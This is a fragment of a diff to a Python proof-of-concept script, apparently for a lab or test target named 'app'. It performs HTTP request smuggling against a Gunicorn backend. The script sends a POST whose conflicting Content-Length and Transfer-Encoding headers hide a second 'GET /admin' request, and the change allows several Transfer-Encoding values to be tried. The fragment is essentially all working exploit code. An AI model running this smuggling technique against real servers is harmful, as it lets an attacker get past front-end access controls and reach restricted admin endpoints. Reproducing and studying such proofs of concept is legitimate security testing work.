@@ -4,7 +4,8 @@ from http.client import HTTPResponse
 
 hidden = "GET /admin HTTP/1.1\r\nHost: app\r\n\r\n"
 size = f"{len(hidden):x}\r\n"
-head = f"POST /echo HTTP/1.1\r\nHost: app\r\nContent-Length: {len(size)}\r\nTransfer-Encoding: {sys.argv[1]}\r\n\r\n"
+codings = "".join(f"Transfer-Encoding: {value}\r\n" for value in sys.argv[1:])
+head = f"POST /echo HTTP/1.1\r\nHost: app\r\nContent-Length: {len(size)}\r\n{codings}\r\n"
 
 with socket.create_connection(("app", 8000), timeout=30) as connection:
     # Gunicorn turns to the hidden request once more bytes arrive.
